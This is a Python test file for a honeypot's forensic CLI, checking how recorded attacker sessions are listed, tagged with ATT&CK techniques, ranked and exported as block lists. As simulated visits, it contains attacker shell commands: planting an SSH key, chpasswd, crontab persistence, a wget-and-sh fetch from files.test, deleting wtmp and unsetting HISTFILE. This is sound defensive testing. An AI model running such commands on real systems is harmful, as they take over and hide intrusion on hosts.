"""The morning after, on the command line: one night of real visits to one Honeypot. The tests share it, and run in order."""

import csv
import hashlib
import io
import json
import re
import tarfile
import time
from datetime import UTC, datetime
from types import SimpleNamespace

import paramiko
import pytest
from mmdb_writer import MMDBWriter
from netaddr import IPSet

from support import SOURCES, Terminal, output, skep, until
from support.ansible import ansible
from support.reading import on_terminal

OLD, BOT, GUESSER, SCANNER, PERSON, THIEF, MONITOR, PROXY = SOURCES
BEHIND = "198.51.100.7"
BAIT = {"path": "/root/.env", "content": "KEY={{ password }}\n", "template": True, "alertOnRead": True}
SPEC = {
    "ssh": {"logins": [{"user": "oracle", "password": "*", "action": "Refuse"}, {"user": "*", "password": "*"}]},
    "service": {"proxyProtocolFrom": [PROXY]},
    "sandbox": {"files": [BAIT]},
    "internet": {"sites": [{"url": "http://files.test/*", "body": "echo stage two\n"}]},
}
# The header of a big-endian MIPS program, and no code.
ELF = b"\x7fELF\x01\x02\x01" + bytes(9) + b"\0\x02\0\x08" + bytes(44) + b"connect to c2.test\0\x1b]0;title\x07"
SCRIPT = b"#!/bin/sh\necho '\x1b[2J<b>harmless'\n"


def visit(hp, word, *commands, upload=None, **login):
    """`word` is in one of the commands."""
    with hp.paramiko(**login) as client:
        for path, content in (upload or {}).items():
            with client.open_sftp() as sftp:
                sftp.putfo(io.BytesIO(content), path)
        printed = [output(client, command) for command in commands]
    return SimpleNamespace(id=hp.evidence.sealed(word).id, printed=printed)


@pytest.fixture(scope="module")
def night(module_honeypots):
    hp = module_honeypots(SPEC)
    made = {"yesterday": visit(hp, "uname -a", "uname -a", source=OLD, password="old")}
    since = datetime.now(UTC).isoformat()

    hp.connect(source=SCANNER).close()
    for password in ["tiger", "tiger", "", "tiger "]:
        with pytest.raises(paramiko.AuthenticationException):
            hp.paramiko("oracle", password, source=GUESSER)
    hp.ssh("uname -a", source=OLD, password="old")
    made["rare"] = visit(
        hp, "looking", "echo just looking at 203.0.113.9", "crontab -l", "cat /etc/passwd", source=MONITOR
    )
    key = paramiko.ECDSAKey.generate()
    made["bot"] = visit(
        hp,
        "authorized_keys",
        "nproc",
        f"mkdir -p .ssh; cat >> .ssh/authorized_keys <<E\n{key.get_name()} {key.get_base64()}\nE\n/bin/true",
        "echo root:changed | chpasswd",
        "echo '* * * * * true' | crontab -",
        "wget -q http://files.test/two -O /tmp/two",
        "sh /tmp/two",
        "rm /var/log/wtmp",
        source=BOT,
    )
    made["return"] = visit(hp, "back-again", "echo back-again", source=BOT, password=None, pkey=key)
    made["reader"] = visit(hp, "/root/.env", "cat /root/.env", source=THIEF)
    stolen = made["reader"].printed[0].strip().removeprefix("KEY=")
    made["user"] = visit(hp, "stolen", "echo stolen", source=THIEF, user="deploy", password=stolen)
    made["dropper"] = visit(
        hp,
        "first-drop",
        "echo first-drop",
        upload={"/tmp/notes.txt": ELF, b"/tmp/a\xff": SCRIPT, b"/tmp/a\xfe": SCRIPT},
        source=BOT,
    )
    made["copycat"] = visit(hp, "second-drop", "echo second-drop", upload={"/tmp/.x": ELF}, source=BOT)
    with hp.paramiko(source=PERSON) as client:
        terminal = Terminal(client)
        terminal.expect()
        for letter in "echo by-hand":
            terminal.type(letter, until=re.escape(letter))
            time.sleep(0.08)  # as fast as a person types
        terminal.type("\r")
        terminal.leave()
    made["person"] = hp.evidence.sealed("by-hand")

    for header in [f"PROXY TCP4 {BEHIND} 192.0.2.2 4000 22\r\n".encode(), b"PROXY nonsense\r\n"]:
        with hp.connect(source=PROXY) as raw:
            raw.sendall(header)
            raw.recv(99)
    until(lambda: hp.evidence.journal("connection.closed", src_ip=PROXY), "the balancer's own connection")
    return SimpleNamespace(hp=hp, since=since, **{f"{name}_id": each.id for name, each in made.items()})


def ask(night, *args, **options):
    return json.loads(night.hp.skep(*args, "-o", "json", **options).stdout)


def ids(night, *filters):
    return [row["session"] for row in ask(night, "sessions", *filters)]


def test_every_source_is_listed_with_its_counts_and_times_though_it_never_got_in(night):
    rows = {row["src_ip"]: row for row in ask(night, "sources")}
    assert set(rows) == {*SOURCES, BEHIND}
    counts = {ip: [rows[ip][name] for name in ("connections", "accepted", "refused", "sessions")] for ip in rows}
    assert (counts[SCANNER], counts[GUESSER], counts[OLD]) == ([1, 0, 0, 0], [4, 0, 4, 0], [2, 2, 0, 2])
    lines = night.hp.evidence.journal(src_ip=GUESSER)
    last = night.hp.evidence.journal("login.refused", src_ip=GUESSER)[-1]
    assert (rows[GUESSER]["first_seen"], rows[GUESSER]["last_seen"]) == (lines[0]["time"], last["time"])
    assert (rows[OLD]["namespace"], rows[OLD]["honeypot"]) == (night.hp.namespace, night.hp.name)
    [guesser] = ask(night, "sources", "--password", "tiger")
    assert (guesser["src_ip"], guesser["refused"], guesser.get("connections")) == (GUESSER, 2, None)
    assert re.search(rf"^{GUESSER} +4 +0 +4 +0 ", night.hp.skep("sources").stdout, re.MULTILINE)


def test_every_credential_is_listed_though_it_was_refused(night):
    refused = [(row["username"], row["password"], row["attempts"]) for row in ask(night, "logins", "--refused")]
    assert sorted(refused) == [("oracle", "", 1), ("oracle", "tiger", 2), ("oracle", "tiger ", 1)]
    [old] = ask(night, "logins", "--password", "old", "--since", night.since)
    assert (old["accepted"], old["sessions"], old["new"]) == (1, 1, False) and old["first_seen"] < night.since
    assert [row["sessions"] for row in ask(night, "logins") if row["fingerprint"]] == [1]
    each = ask(night, "logins", "--each")
    journal = [
        event for event in night.hp.evidence.journal() if event["event_type"] in ("login.accepted", "login.refused")
    ]
    assert [row["time"] for row in each] == [event["time"] for event in reversed(journal)]
    assert each[-1]["session"] == night.yesterday_id and "tiger" in night.hp.skep("logins", "--each").stdout


def test_mmdb_files_give_the_country_and_the_network(night, tmp_path):
    records = {
        "country": {"country": {"iso_code": "NZ"}},
        "asn": {"autonomous_system_number": 64500, "autonomous_system_organization": "Lab \x1b[2J Net"},
    }
    flags = []
    for name, record in records.items():
        writer = MMDBWriter()
        writer.insert_network(IPSet([GUESSER, OLD]), record)
        writer.to_db_file(str(tmp_path / name))
        flags += ["--mmdb", tmp_path / name]
    found = {row["src_ip"]: (row["country"], row["asn"]) for row in ask(night, "sources", *flags)}
    assert (found[GUESSER], found[BOT]) == (("NZ", 64500), (None, None))
    assert ask(night, "sessions", night.yesterday_id, *flags)[0]["country"] == "NZ"
    assert "NZ AS64500 Lab \\x1b[2J Net" in night.hp.skep("sources", *flags).stdout
    assert "no MMDB file" in night.hp.skep("sources", "--mmdb", __file__, check=False).stderr


def test_a_block_list_has_only_who_connected_and_no_balancer_or_source_that_is_ignored_by_now(night, tmp_path):
    def blocked(*args):
        return night.hp.skep("export", "--format", "blocklist", *args).stdout.split()

    visitors = [OLD, BOT, GUESSER, SCANNER, PERSON, THIEF]
    assert blocked() == [*visitors, MONITOR, BEHIND]
    night.hp.patch({"ignoreSources": [MONITOR]})
    until(lambda: blocked() == [*visitors, BEHIND], "the ignored source to leave the list")
    assert blocked("--tag", "planted-key") == [BOT] and blocked("--until", night.since) == [OLD]
    assert blocked("--search", f"{GUESSER}/31") == [GUESSER, SCANNER] and blocked("--search", "nproc") == [BOT]
    night.hp.skep("export", "--format", "archive", "--file", tmp_path / "all.tar.gz")
    assert skep("export", "--dir", tmp_path / "all.tar.gz", "--format", "blocklist").stdout.split() == blocked()


def test_what_is_new_leaves_out_what_was_seen_before_the_period(night):
    new = ask(night, "new", "--since", night.since)
    assert {row["src_ip"] for row in new["sources"]} == {*SOURCES, BEHIND} - {OLD}
    passwords = {row["password"] for row in new["credentials"]}
    assert "tiger" in passwords and "old" not in passwords
    [client] = [row["client_version"] for row in new["clients"]]
    assert "OpenSSH" in client
    assert "uname -a" not in [row["ran"] for row in new["scripts"]]
    assert len(new["scripts"]) == len(ids(night, "--new", "--since", night.since)) == 8
    assert hashlib.sha256(ELF).hexdigest() in [row["sha256"] for row in new["files"]]
    assert [row["url"] for row in new["urls"]] == ["http://files.test/two"]
    assert len(ids(night, "--new")) == len(ids(night)) == 10
    assert "New credentials: 6" in night.hp.skep("new", "--since", night.since).stdout


def test_each_tag_has_its_technique_and_the_event_that_earned_it(night):
    tags = {row["session"]: row["tags"] for row in ask(night, "sessions")}
    assert [
        (tag["tag"], tag["technique"]) for tag in sorted(tags[night.bot_id], key=lambda tag: tag["event"]["time"])
    ] == [
        ("surveyed", "T1082"),
        ("planted-key", "T1098.004"),
        ("changed-password", "T1098"),
        ("scheduled-job", "T1053.003"),
        ("fetched-and-ran", "T1105"),
        ("covered-tracks", "T1070.002"),
    ]
    others = [night.reader_id, night.user_id, night.return_id, night.rare_id]
    assert [[tag["tag"] for tag in tags[each]] for each in others] == [["read-bait"], ["used-bait"], ["returned"], []]
    for session in night.hp.evidence.sessions():
        for cause in (tag["event"] for tag in tags[session.id]):
            assert session.events(
                cause["event_type"], connection=cause["connection"], seq=cause["seq"], time=cause["time"]
            )
    assert ids(night, "--tag", "t1098", "--tag", "surveyed") == [night.bot_id]
    assert re.search(r"planted-key +T1098\.004 .*authorized_keys", night.hp.skep("show", night.bot_id).stdout)
    assert "choose from surveyed, planted-key" in night.hp.skep("sessions", "--tag", "planted", check=False).stderr


def test_an_owners_rules_tag_what_is_indexed_already(night, tmp_path):
    rules = tmp_path / "rules.yaml"
    rules.write_text("- tag: greeted\n  interest: 900\n  when:\n    - {event: command.started, command: looking}\n")
    assert ids(night, "--rules", rules, "--tag", "greeted") == [night.rare_id]
    assert ids(night, "--rules", rules, "--sort", "interest")[0] == night.rare_id != ids(night, "--sort", "interest")[0]
    rules.write_text(rules.read_text().replace("command: ", "cmd: "))
    assert 'has no field "cmd"' in night.hp.skep("sessions", "--rules", rules, check=False).stderr


def test_bait_a_return_a_new_executable_and_a_person_each_outrank_a_rare_script(night):
    rows = ask(night, "sessions", "--sort", "interest")
    reasons = {row["session"]: [each["reason"] for each in row["reasons"]] for row in rows}
    wanted = {
        night.user_id: "used-bait",
        night.reader_id: "read-bait",
        night.return_id: "returned",
        night.dropper_id: "new executable",
        night.person_id: "a person typed",
    }
    assert {row["session"]: row["reasons"][0]["reason"] for row in rows[:5]} == wanted
    assert reasons[night.rare_id] == reasons[night.copycat_id] == ["script seen once"]
    assert all(row["interest"] == sum(each["points"] for each in row["reasons"]) for row in rows)
    assert "a person typed, script seen once" in night.hp.skep("sessions", "--sort", "interest").stdout


def test_files_are_grouped_by_hash_and_read_safely(night):
    name = hashlib.sha256(ELF).hexdigest()
    [file] = ask(night, "files", "--group", "--hash", name[:16])
    assert [each["path"] for each in file["names"]] == ["/tmp/.x", "/tmp/notes.txt"]
    [script] = ask(night, "files", "--group", "--hash", hashlib.sha256(SCRIPT).hexdigest())
    assert [each["path"] for each in script["names"]] == ["/tmp/a\\xfe", "/tmp/a\\xff"]
    assert (file["sessions"], file["file_type"], file["architecture"]) == (2, "application/x-executable", "mips")
    assert file["first_seen"] == night.hp.evidence.sealed("first-drop").metadata["started"]
    assert "ELF 32-bit big-endian, mips" in night.hp.skep("files", "--group").stdout

    where = (night.hp.name, "-n", night.hp.namespace)
    shown = on_terminal("cat", *where, name[:10], NO_COLOR="1")
    assert (
        "00000000: 7f45 4c46" in shown
        and "connect to c2.test" in shown
        and "\x1b]" not in shown
        and "\x07" not in shown
    )
    script = night.hp.skep("cat", hashlib.sha256(SCRIPT).hexdigest()).stdout
    assert script == "#!/bin/sh\necho '\\x1b[2J<b>harmless'\n"
    assert "no file's hash starts with" in night.hp.skep("cat", "0" * 20, check=False).stderr


def test_a_file_is_found_by_each_of_its_names_and_each_list_tells_them_apart(night):
    def found(*filters):
        return [row["sha256"] for row in ask(night, "files", "--group", *filters)]

    for content, names in {ELF: ["notes.txt", "/tmp/.x"], SCRIPT: ["a\\xfe", "a\\xff"]}.items():
        assert [found("--search", name) for name in names] == [[hashlib.sha256(content).hexdigest()]] * 2
    assert found("--search", "notes.txt", "--source", OLD) == []

    names = {"/tmp/notes.txt", "/tmp/a\\xfe", "/tmp/a\\xff"}
    [row] = ask(night, "sessions", "--search", "a\\xfe")
    assert row["session"] == night.dropper_id and {file["path"] for file in row["files"]} == names
    table = csv.DictReader(io.StringIO(night.hp.skep("export", night.dropper_id, "--format", "csv").stdout))
    assert {each["path"] for each in table if each["event_type"] == "file.captured"} == names


def test_marks_leave_the_seal_alone_outlast_the_listener_and_go_into_an_export(night, tmp_path):
    hp, folder = night.hp, night.hp.evidence.sealed("by-hand").path
    before = {file.name: file.read_bytes() for file in folder.iterdir()}
    hp.skep("mark", night.person_id[:8], "--reviewed", "--note", "ours: \x1b[2J red team")
    assert hp.skep("mark", night.person_id, "--keep").stdout.endswith('reviewed, kept, "ours: \\x1b[2J red team"\n')
    hp.skep("mark", night.bot_id, "--note", "for this session alone")
    hp.kubectl("delete", "pod", hp.listener["metadata"]["name"])
    hp.wait_ready()
    assert set(ids(night)) - set(ids(night, "--unreviewed")) == set(ids(night, "--kept")) == {night.person_id}
    assert "red team" in hp.skep("show", night.person_id).stdout
    assert {file.name: file.read_bytes() for file in folder.iterdir()} == before and ask(night, "verify")[
        "intact"
    ] == 10

    copy = tmp_path / "kept.tar.gz"
    hp.skep("export", "--kept", "--format", "archive", "--file", copy)
    with tarfile.open(copy) as tar:
        assert "exempt.json" not in tar.getnames() and b"alone" not in tar.extractfile("marks.jsonl").read()
    [row] = json.loads(skep("sessions", "--dir", copy, "-o", "json").stdout)
    assert (row["reviewed"], row["kept"], row["note"]) == (True, True, "ours: \x1b[2J red team")
    refused = skep("mark", "--dir", copy, night.person_id, "--no-keep", check=False)
    assert refused.returncode == 1 and "is read-only" in refused.stderr
    assert "may have 2000" in hp.skep("mark", night.bot_id, "--note", "x" * 2001, check=False).stderr


@pytest.mark.parametrize("settings", [{}, {"PIPELINING": "1", "BECOME": "1"}], ids=["uploaded", "piped to root"])
def test_two_runs_of_ansibles_ping_are_one_script_and_another_module_is_another(hp, marker, tmp_path, settings):
    runs = [("ping",), ("ping",), ("stat", "-a", "path=/")]
    for source, module in zip(SOURCES[:3], runs, strict=True):
        ansible("ansible", hp, tmp_path, "all", "-m", *module, source=source, user=marker, **settings)
    until(lambda: [each.is_sealed for each in hp.evidence.sessions(marker)] == [True] * 3, "three seals")
    stat, second, first = json.loads(hp.skep("sessions", "--user", marker, "-o", "json").stdout)
    assert first["script"] == second["script"] != stat["script"]


@pytest.mark.parametrize("command", ["sh", None])
def test_a_script_that_is_piped_into_a_shell_is_tagged_by_its_text(hp, marker, command):
    hp.ssh(command, user=marker, input="cd /tmp\nunset HISTFILE\n")
    [row] = json.loads(hp.skep("sessions", hp.evidence.sealed(marker).id, "-o", "json").stdout)
    assert [tag["tag"] for tag in row["tags"]] == ["covered-tracks"]


def test_a_kept_session_outlasts_retention_and_too_much_cannot_be_kept(honeypots):
    hp = honeypots({"ssh": {}, "sandbox": {"warm": 1}, "evidence": {"retention": "5s", "size": "16Mi"}})
    evidence = hp.evidence
    with hp.paramiko() as small, hp.paramiko(source=BOT) as large:
        output(small, "echo precious > /tmp/small")
        output(large, "head -c 2M /dev/urandom > /tmp/large")
        [kept], [other] = (until(lambda word=word: evidence.sessions(word)) for word in ("precious", "urandom"))
        until(lambda: other.events("file.captured"), "the large capture")
        hp.skep("mark", kept.id, "--keep")
        assert "may take 1.60 MiB" in hp.skep("mark", other.id, "--keep", check=False).stderr
        small.close()
        evidence.sealed("precious")
    until(lambda: not other.path.exists(), "the later session to expire")
    assert evidence.file(kept.changes["/tmp/small"]["sha256"]) == b"precious\n"
    hp.skep("mark", kept.id, "--no-keep")
    until(lambda: not kept.path.exists(), "the released session to expire")
